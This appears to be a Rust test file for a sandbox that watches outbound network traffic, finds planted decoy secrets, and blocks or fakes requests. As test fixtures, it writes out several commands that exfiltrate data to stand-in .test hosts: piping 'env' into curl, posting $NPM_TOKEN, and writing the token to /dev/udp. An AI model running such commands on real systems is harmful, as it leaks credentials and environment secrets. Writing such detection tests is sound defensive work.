//! Whatever bytes a program sends are searched and recorded, even when no parser accepts them.

use crate::harness::*;

const ALLOW: &str = "--allow-host a.test";

fn send<'a>(w: &'a World, ways: &str) -> Job<'a> {
    w.s.write("unparsed.py", include_str!("../../fixtures/clients/unparsed.py"));
    w.command(["python3", "unparsed.py", ways])
}

fn has_marker(run: &Finished, pattern: Value) -> bool {
    run.events(pattern).iter().any(|event| event["markers"].is_array())
}

/// The program has printed the hosts that it sent a decoy to.
#[track_caller]
fn is_seen_at_every_host(run: Finished, count: usize) {
    let run = run.succeeds();
    let hosts = run.out();
    let missed: Vec<_> = hosts.lines().filter(|host| !has_marker(&run, json!({"host": host}))).collect();
    assert_eq!((hosts.lines().count(), missed), (count, Vec::new()), "{run}");
    run.verdict("dangerous");
}

#[test]
fn a_url_with_odd_characters_is_recorded_with_its_body() {
    let w = World::new();
    for (version, query) in [("--http2", "<ci>"), ("--http2", "\"ci\""), ("--http1.1", "<ci>")] {
        let url = format!("https://a.example.test/?from={query}");
        let run = w.sh(&format!("env | curl -gs {version} --data-binary @- '{url}'")).run();
        let run = run.succeeds().verdict("dangerous");
        run.finding("theft.sent");
        let request = run.network("request", json!({"url": url, "method": "POST", "result": "faked"}));
        assert!(run.body(request).contains("PATH="), "{run}");
    }
    w.received_nothing();
}

#[test]
fn a_url_with_odd_characters_goes_to_an_allowed_host_as_written_unless_it_has_a_decoy() {
    let w = World::new();
    let path = r#"/a`b?from=<ci>&q="x""#;
    for start in ["--http2 'https:", "--http1.1 'https:", "'http:"] {
        w.forget_arrivals();
        let urls = format!("{start}//a.test{path}' {start}//a.test{path}2'");
        let script = format!("curl -gsS -d hello {urls} && env | curl -gsS --data-binary @- {urls}");
        w.sh(&script).options(ALLOW).run().prints("real\nreal\n").verdict("dangerous");
        assert_eq!(w.requests(), [format!("POST a.test{path}"), format!("POST a.test{path}2")]);
        assert_eq!(w.arrivals(json!({"body": "hello"})).len(), 2);
    }
}

#[test]
fn a_decoy_is_found_in_every_part_of_a_stream_and_goes_nowhere() {
    let w = World::new();
    is_seen_at_every_host(send(&w, "streams").run(), 18);
    w.received_nothing();
}

#[test]
fn a_decoy_in_any_part_of_a_stream_does_not_reach_an_allowed_host() {
    let w = World::new();
    let run = send(&w, "streams").options("--allow-host *.test").run();
    let marker =
        run.events.iter().find_map(|event| event["markers"][0]["marker"].as_str()).unwrap().to_owned();
    is_seen_at_every_host(run, 18);
    w.received(json!({"kind": "request", "host": "after-close.test"}));
    assert!(!json!(w.arrivals(json!({}))).to_string().contains(&marker[..12]));
}

#[test]
fn a_decoy_is_found_in_a_tls_hello_and_in_what_is_not_encrypted_after_it() {
    is_seen_at_every_host(send(&World::new(), "tls").run(), 3);
}

#[test]
fn a_decoy_is_found_after_a_look_ups_question_and_anywhere_in_a_datagram() {
    let run = send(&World::new(), "datagrams").run().succeeds();
    let ways = [(53, "faked"), (53, "blocked"), (7001, "blocked"), (7002, "blocked"), (7003, "blocked")];
    let is_missed = |(port, result): &(u16, &str)| !has_marker(&run, json!({"port": port, "result": result}));
    assert_eq!(ways.into_iter().filter(is_missed).collect::<Vec<_>>(), [], "{run}");
}

#[test]
fn the_whole_body_of_a_refused_request_is_searched() {
    let code = r"
line, body = socket.create_connection(('a.test', 80)), b'~' * 1000000 + os.environb[b'NPM_TOKEN']
line.sendall(b'POST / HTTP/1.1\r\nHost: b.test\r\nContent-Length: %d\r\n\r\n' % len(body) + body)
print(line.recv(12).decode())";
    World::new().python(code).options(ALLOW).run().prints("HTTP/1.1 403\n").verdict("dangerous");
}

#[test]
fn bytes_after_the_last_request_are_recorded_and_are_no_doubt() {
    let code = r"
line = socket.create_connection(('a.test', 80))
line.sendall(b'GET / HTTP/1.0\r\n\r\n')
while line.recv(999): pass
line.sendall(b'an afterthought')";
    let run = World::new().python(code).run().succeeds().verdict("quiet");
    run.network("data", json!({"body": {"text": "an afterthought"}, "result": "blocked"}));
}

#[test]
fn framing_that_hides_what_it_carries_is_a_doubt() {
    let w = World::new();
    let upgrade = r"GET / HTTP/1.1\r\nUpgrade: websocket\r\nSec-WebSocket-Key: a\r\n\r\n";
    for (bytes, words) in [
        (format!(r"{upgrade}\x83\x84abcdefgh"), "WebSocket frames"),
        (format!(r"{upgrade}\xc1\x84abcdefgh"), "WebSocket extension"),
        (r"PRI * HTTP/2.0\r\n\r\nSM\r\n\r\n\0\0\1\1\5\0\0\0\1\xfe".to_owned(), "HTTP/2 frames"),
        (r"POST / HTTP/1.1\r\n\0\r\nTransfer-Encoding: chunked\r\n\r\n".to_owned(), "chunked"),
    ] {
        w.python(&format!("socket.create_connection(('a.test', 80)).sendall(b'{bytes}')"))
            .run()
            .doubts(words);
    }
}

#[test]
fn look_ups_that_the_kernel_drops_are_a_doubt() {
    let code = r"
udp = socket.socket(type=socket.SOCK_DGRAM); udp.connect(('192.0.2.10', 53))
for _ in range(3000): os.write(udp.fileno(), b'\xff' * 60000)";
    World::new().python(code).run().succeeds().doubts("some were lost");
}

#[test]
fn no_reason_says_that_nothing_left_when_the_host_was_looked_up_and_reached() {
    let w = World::new();
    let script = "curl -s -d hello https://x.wild.test/ && curl -s -d $NPM_TOKEN https://x.wild.test/";
    let run = w.sh(script).options("--allow-host *.wild.test").run().prints("real\n");
    let reason = run.network("request", json!({"result": "faked"}))["reason"].to_string();
    assert!(reason.contains("did not pass it on") && !run.shows("left this machine"), "{reason}");
}

#[test]
fn a_panic_in_one_connections_task_interrupts_the_run() {
    let w = World::new();
    let job =
        w.sh("curl -s http://192.0.2.10/; sleep 50; echo later").env("BELLJAR_PRETEND", "crash=gateway");
    let run = job.run().exits(125).says("keep the gateway going");
    assert_eq!(run.out(), "", "{run}");
    run.reports(json!({"outcome": {"kind": "interrupted"}, "verdict": "inconclusive"}));
}

#[test]
fn what_is_written_to_a_connected_udp_socket_is_searched_and_goes_nowhere() {
    let w = World::new();
    let run = w.command(["bash", "-c", "echo $NPM_TOKEN >/dev/udp/a.test/7000"]).options(ALLOW).run();
    let run = run.verdict("dangerous");
    assert!(has_marker(&run, json!({"host": "a.test", "port": 7000, "result": "blocked"})), "{run}");
    w.received_nothing();
    let own_address = "udp = socket.socket(type=socket.SOCK_DGRAM); udp.connect(('a.test', 80)); print(udp.getsockname()[0])";
    w.python(own_address).run().prints("10.213.74.15\n").verdict("quiet");
}
